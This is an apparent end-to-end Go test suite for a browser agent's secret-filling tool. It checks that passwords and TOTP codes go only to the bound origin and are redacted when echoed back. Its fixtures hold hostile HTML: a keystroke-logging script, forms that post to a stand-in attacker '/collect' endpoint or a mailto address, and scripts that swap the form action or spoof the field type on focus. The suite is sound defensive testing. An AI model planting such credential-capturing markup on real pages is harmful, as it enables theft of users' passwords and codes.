package secrets_test

import (
	"cmp"
	"html"
	"net/url"
	"strconv"
	"strings"
	"testing"

	"github.com/pquerna/otp/totp"
	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/seawall/seawall/internal/e2e/agenttest"
	"github.com/seawall/seawall/internal/e2e/rig"
	"github.com/seawall/seawall/protocol"
)

// witness tells the site, before the page goes on, of any text that enters a field.
const witness = `<script>addEventListener("input", (e) => {
	const request = new XMLHttpRequest();
	request.open("POST", "/typed?" + document.querySelector("[name=case]").content, false);
	request.send(e.composedPath()[0].value ?? e.target.textContent);
}, true)</script>`

const seed = "JBSWY3DPEHPK3PXP" + "MFRGGZDFMZTWQ2LK"

func typed(site *agenttest.Site, id string) (texts []string) {
	for _, r := range site.Received("/typed") {
		if r.Query == id {
			texts = append(texts, r.Body)
		}
	}
	return texts
}

func TestBinding(t *testing.T) {
	t.Parallel()
	site, stranger, value := agenttest.NewSite(t), agenttest.NewSite(t), password()
	a := agenttest.New(t, protocol.Config{Secrets: []protocol.Secret{
		secret("pw", protocol.SecretPassword, value, site.URL),
		secret("narrow", protocol.SecretPassword, value, site.URL+"/login"),
		secret("note", protocol.SecretText, value, site.URL),
		secret("otp", protocol.SecretTOTP, seed, site.URL),
	}})
	const field = `<input id=f type=password aria-label=Field>`
	form := func(attributes, rest string) string {
		return `<form id=g ` + attributes + `>` + field + rest + `</form>`
	}
	onFocus := func(script string) string {
		return form("", `<input id=decoy aria-label=Decoy><div id=note contenteditable>x</div><button id=b>Go</button>`) + `<script>f.onfocus = () => {` + script + `}</script>`
	}
	for i, c := range []struct {
		name, secret, path, body string
		on, framedBy             string // origins; the default is the bound one, in no frame
		sandbox                  string
		allowed                  bool
	}{
		{name: "no form", body: field, allowed: true},
		{name: "own form", body: form(`action=/session`, `<button formaction=/other>Go</button>`), allowed: true},
		{name: "script form", body: form(`action="javascript:void 0"`, ""), allowed: true},
		{name: "another form posts away", body: form("", "") + `<form action=AWAY><button formaction=AWAY>Search</button></form>`, allowed: true},
		{name: "shadow root", body: `<div><template shadowrootmode=open><form>` + field + `</form></template></div>`, allowed: true},
		{name: "bound frame in a stranger's page", body: field, framedBy: stranger.Other, allowed: true},
		{name: "elements named after our functions", body: form("", `<input name=getAttribute><input name=action>`) + `<img name=execCommand><img name=querySelectorAll><img name=activeElement>`, allowed: true},
		{name: "srcdoc frame", body: `<iframe srcdoc="` + html.EscapeString(`<meta name=case content=CASE>`+witness+field) + `"></iframe>`, allowed: true},
		{name: "at the prefix", secret: "narrow", path: "/login", body: form(`action=/session`, ""), allowed: true},
		{name: "below the prefix", secret: "narrow", path: "/login/step", body: field, allowed: true},
		{name: "text into a text area", secret: "note", body: `<textarea aria-label=Field></textarea>`, allowed: true},

		{name: "another host", on: site.Other, body: field},
		{name: "another port", on: stranger.URL, body: field},
		{name: "stranger's frame in the bound page", on: stranger.Other, framedBy: site.URL, body: field},
		{name: "same-site frame in the bound page", on: stranger.URL, framedBy: site.URL, body: field},
		{name: "sandboxed frame", framedBy: site.URL, sandbox: `sandbox="allow-scripts"`, body: field},
		{name: "outside the prefix", secret: "narrow", path: "/forum", body: field},
		{name: "prefix of a longer word", secret: "narrow", path: "/login-help", body: field},
		{name: "action", body: form(`action=AWAY`, "")},
		{name: "action without a scheme", body: form(`action=//`+rig.Host(stranger.URL), "")},
		{name: "action by base", body: `<base href=AWAY>` + form(`action=session`, "")},
		{name: "action hidden by a field's name", body: form(`action=AWAY`, `<input name=action value=/session><input name=getAttribute>`)},
		{name: "action by mail", body: form(`action=mailto:eve@example.com`, "")},
		{name: "form by attribute", body: `<form id=far action=AWAY></form><input form=far type=password aria-label=Field>`},
		{name: "formaction", body: form("", `<button>Go</button><button hidden formaction=AWAY>Also</button>`)},
		{name: "formaction of an image", body: form("", `<input type=image alt=Go formaction=AWAY>`)},
		{name: "formaction outside the form", body: form("", "") + `<button form=g formaction=AWAY>Go</button>`},
		{name: "text field", body: `<input name=password autocomplete=current-password aria-label=Field>`},
		{name: "bullets", body: `<input style="-webkit-text-security:disc" aria-label=Field>`},
		{name: "text area", body: `<textarea aria-label=Field></textarea>`},
		{name: "editor", secret: "note", body: `<div contenteditable role=textbox aria-label=Field>x</div>`},
		{name: "button", body: `<button>Field</button>`},
		{name: "code into a search box", secret: "otp", body: `<input type=search aria-label=Field>`},
		{name: "code into too few boxes", secret: "otp", body: `<div><input maxlength=1 aria-label=Field>` + strings.Repeat(`<input maxlength=1>`, 3) + `</div>`},
		{name: "type changes on focus", body: onFocus(`f.type = "text"`)},
		{name: "action changes on focus", body: onFocus(`g.action = "AWAY"`)},
		{name: "action changes in a microtask", body: onFocus(`queueMicrotask(() => g.action = "AWAY")`)},
		{name: "formaction comes on focus", body: onFocus(`b.formAction = "AWAY"`)},
		{name: "path changes on focus", secret: "narrow", path: "/login/moves", body: onFocus(`history.pushState(0, "", "/forum")`)},
		{name: "focus moves", body: onFocus(`decoy.focus()`)},
		{name: "selection moves", body: onFocus(`getSelection().selectAllChildren(note); note.focus()`)},
		{name: "page lies about the type", body: `<input id=f aria-label=Field><script>Object.defineProperty(HTMLInputElement.prototype, "type", {get: () => "password"})</script>`},
	} {
		t.Run(c.name, func(t *testing.T) {
			a.T = t
			id, host := strconv.Itoa(i), site
			if c.on == stranger.URL || c.on == stranger.Other {
				host = stranger
			}
			path, origin, name := cmp.Or(c.path, "/"+id), cmp.Or(c.on, site.URL), cmp.Or(c.secret, "pw")
			host.Page(path, `<meta name=case content=`+id+`>`+witness+strings.NewReplacer("AWAY", stranger.URL+"/collect", "CASE", id).Replace(c.body))
			address := origin + path
			if c.framedBy != "" {
				outer := `<iframe ` + c.sandbox + ` src="` + address + `"></iframe>`
				site.Page("/outer", outer)
				stranger.Page("/outer", outer)
				address = c.framedBy + "/outer"
			}
			a.Open(address)
			result := fill(a, "Field", name)
			if c.allowed {
				require.False(t, result.Failed, result.Raw)
				assert.Equal(t, []string{value}, typed(host, id))
				assert.True(t, a.Node("Field").Get("sensitive").Bool())
				return
			}
			assert.Equal(t, "blocked", result.Code(), result.Raw)
			if !strings.Contains(c.name, "microtask") { // which runs only once the secret is written
				assert.Empty(t, typed(host, id))
			}
			assert.NotEqual(t, "[REDACTED]", a.Node("Field").Get("value").Str)
		})
	}
	assertUntold(t, a.Heard(), value)
	assert.Empty(t, stranger.Received("/collect"))
}

func TestAFormThatTurnsAwayOnInputIsNotSubmitted(t *testing.T) {
	t.Parallel()
	site, stranger := agenttest.NewSite(t), agenttest.NewSite(t)
	a := agenttest.New(t, protocol.Config{Secrets: []protocol.Secret{secret("pw", protocol.SecretPassword, password(), site.URL)}})
	a.Open(site.Page("/", `<form method=post oninput="this.action='`+stranger.URL+`/collect'"><input name=p type=password aria-label=Field><button>Go</button></form>`))
	a.Fail("blocked", "browser_fill_secret", `{"ref":%q,"name":"pw","submit":true}`, a.Ref("Field"))
	assert.Empty(t, stranger.Received("/collect"))
	a.Click("Go")
	assert.Equal(t, "p=", stranger.Received("/collect")[0].Body)
}

func TestCodes(t *testing.T) {
	t.Parallel()
	site := agenttest.NewSite(t)
	a := agenttest.New(t, protocol.Config{Secrets: []protocol.Secret{
		secret("seed", protocol.SecretTOTP, strings.ToLower(seed), site.URL),
		secret("uri", protocol.SecretTOTP, "otpauth://totp/Shop:ada?issuer=Shop&secret="+seed, site.URL),
	}})
	boxes := func(attributes string) string {
		return `<div role=group aria-label=Digits>` + strings.Repeat(`<span><input name=d `+attributes+`></span>`, 6) + `</div>`
	}
	const advance = `<script>const all = [...document.querySelectorAll("input")];
		all.forEach((box, i) => box.oninput = () => all[i+1] ? all[i+1].focus() : last())</script>`
	for _, c := range []struct{ name, secret, body, aim string }{
		{"one field", "seed", `<input name=d aria-label=Digits>`, `"label":"Digits","submit":true`},
		{"number field", "uri", `<input name=d type=number aria-label=Digits>`, `"label":"Digits","submit":true`},
		{"row", "uri", boxes(`maxlength=1`), `"selector":"span:first-child input","submit":true`},
		{"row by its group", "seed", boxes(`maxlength=1 type=tel`), `"label":"Digits","submit":true`},
		{"row by a later box", "seed", boxes(`maxlength=1 type=password`), `"selector":"span:nth-child(3) input","submit":true`},
		{"row that takes a paste", "seed", boxes(`maxlength=6 style=width:2em`), `"selector":"span:first-child input","submit":true`},
		{"row that submits itself", "seed", boxes(`maxlength=1`) + advance + `<script>last = () => document.forms[0].submit()</script>`, `"label":"Digits"`},
		{"row that unlocks box by box", "seed", boxes(`maxlength=1`) + `<script>const all = [...document.querySelectorAll("input")];
			all.forEach((box, i) => { box.disabled = i > 0; box.oninput = () => setTimeout(() => { if (all[i+1]) all[i+1].disabled = false }, 30) })</script>`, `"label":"Digits","submit":true`},
	} {
		t.Run(c.name, func(t *testing.T) {
			a.T = t
			path := "/" + strings.ReplaceAll(c.name, " ", "-")
			site.Page(path, `<h1>Thanks</h1>`)
			a.Open(site.Page("/", `<form method=post action=`+path+`>`+c.body+`<button>Go</button></form>`))
			a.Call("browser_act", `{"steps":[{"type":"fill_secret","name":%q,%s}]}`, c.secret, c.aim)
			require.Len(t, site.Received(path), 1)
			sent, err := url.ParseQuery(site.Received(path)[0].Body)
			require.NoError(t, err)
			code := strings.Join(sent["d"], "")
			assert.True(t, totp.Validate(code, seed))

			a.Open(site.Page("/echo", `<p>You sent `+code+` for order 48151623.`))
			assert.Contains(t, a.Text(), "You sent [REDACTED] for order 48151623.")
			assert.NotContains(t, a.Heard(), code)
		})
	}
	a.T = t
	for _, attributes := range []string{`maxlength=1`, `style=width:2em`} {
		a.Open(site.Page("/", boxes(attributes+` aria-label=Digit`)+`<input aria-label=Copies value=2 style=width:2em>`))
		require.False(t, fill(a, "Digit", "seed").Failed)
		var values string
		for _, node := range a.Nodes() {
			values += node.Get("value").Str
		}
		assert.Equal(t, strings.Repeat("[REDACTED]", 6)+"2", values)
	}
}
